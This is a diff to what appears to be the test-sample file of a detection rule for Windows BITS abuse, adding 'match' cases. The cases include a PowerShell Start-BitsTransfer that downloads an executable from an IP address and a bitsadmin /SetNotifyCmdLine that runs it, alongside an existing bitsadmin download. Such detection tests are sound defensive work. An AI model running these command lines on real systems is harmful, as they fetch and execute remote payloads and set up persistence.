@@ -15,6 +15,10 @@ samples:
   match:
     - Image: 'C:\Windows\System32\bitsadmin.exe'
       CommandLine: 'bitsadmin /transfer j http://198.51.100.7/a.exe C:\Temp\a.exe'
+    - Image: 'C:\Windows\System32\WindowsPowerShell\v1.0\powershell.exe'
+      CommandLine: 'powershell -Command "Start-BitsTransfer -Source http://203.0.113.5/k -Destination C:\ProgramData\k.exe"'
+    - Image: 'C:\Windows\System32\bitsadmin.exe'
+      CommandLine: 'bitsadmin /SetNotifyCmdLine sync C:\ProgramData\k.exe NULL'
   miss:
     - Image: 'C:\Windows\System32\bitsadmin.exe'
       CommandLine: 'bitsadmin /list /allusers'
